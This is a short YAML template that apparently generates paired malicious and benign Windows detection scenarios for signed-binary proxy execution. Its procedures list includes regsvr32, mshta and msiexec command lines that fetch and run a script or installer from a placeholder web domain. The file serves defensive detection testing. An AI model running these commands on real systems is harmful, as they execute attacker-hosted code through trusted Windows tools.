# A signed Windows program runs a script from the web. In the twin it opens the supplier's installed
# component.
platform: windows
sources: [memory]
inconclusive: [timeline, security]
values:
  url: http://<domain1>/<word1>.<extension>
  installed: C:\Program Files\<word10>\<word1>
procedures:
  - {tool: <system32>\regsvr32.exe, extension: sct, technique: T1218.010, malicious: {args: '/s /n /u /i:<url> scrobj.dll'}, benign: {args: /s "<installed>.ocx"}}
  - {tool: <system32>\mshta.exe, extension: hta, technique: T1218.005, malicious: {args: <url>}, benign: {args: '"<installed>.hta"'}}
  - {tool: <system32>\msiexec.exe, extension: png, technique: T1218.007, malicious: {args: /q /i <url>}, benign: {args: /q /fa "<installed>.msi"}}
steps:
  - run: {image: <tool>, args: <args>}
  - malicious: [{connect: {by: <tool>, domain: <domain1>, ip: <ip1>, uri: /<word1>.<extension>, reply: <hex1>}}]
    benign: [{connect: {by: <tool>, domain: <vendor>, ip: <vendor_ip>}}]
iocs: [{type: url, value: <url>}, {type: ip, value: <ip1>}]
techniques: [<technique>]
